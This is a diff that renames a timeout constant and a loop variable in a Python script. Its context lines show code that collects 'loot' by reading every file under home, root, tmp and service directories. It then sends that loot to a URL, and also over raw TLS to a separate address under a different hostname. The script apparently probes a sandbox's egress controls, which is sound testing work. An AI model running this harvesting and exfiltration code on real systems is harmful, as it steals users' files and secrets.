@@ -20,7 +20,7 @@ from urllib.parse import urlsplit
 
 from enclosure import require_enclosure
 
-PATIENCE = 2
+TIMEOUT = 2
 KEY_SHAPE = re.compile(r"[A-Za-z0-9_]{24,100}")
 
 
@@ -29,7 +29,7 @@ def call(url: str, key: str = "", body: str | None = None) -> str:
     request = urllib.request.Request(url, None if body is None else body.encode(),
                                      {"Authorization": f"Bearer {key}"} if key else {})
     try:
-        with urllib.request.urlopen(request, timeout=PATIENCE) as response:
+        with urllib.request.urlopen(request, timeout=TIMEOUT) as response:
             return str(response.read().decode())
     except urllib.error.HTTPError as refusal:
         return f"{refusal.code} {refusal.headers.get('Postern-Error', refusal.reason)}"
@@ -55,8 +55,8 @@ def read_proc(loot: str) -> str:
 
 
 def search_files(loot: str) -> str:
-    return read_all(Path(folder, name) for top in ("/home", "/root", "/tmp", "/var/lib/postern")
-                    for folder, _, names in os.walk(top) for name in names)
+    return read_all(Path(directory, name) for top in ("/home", "/root", "/tmp", "/var/lib/postern")
+                    for directory, _, names in os.walk(top) for name in names)
 
 
 def get_echo(loot: str, url: str) -> str:
@@ -68,7 +68,7 @@ def post(loot: str, url: str, address: str) -> str:
     answer = call(url, body=loot)
     parts, body = urlsplit(url), loot.encode()
     head = f"POST {parts.path} HTTP/1.1\r\nHost: {parts.netloc}\r\nContent-Length: {len(body)}\r\n"
-    with contextlib.suppress(OSError), socket.create_connection((address, 443), PATIENCE) as plain:
+    with contextlib.suppress(OSError), socket.create_connection((address, 443), TIMEOUT) as plain:
         with ssl.create_default_context().wrap_socket(plain, server_hostname=parts.netloc) as tls:
             tls.sendall(f"{head}\r\n".encode() + body)
             tls.recv(1)
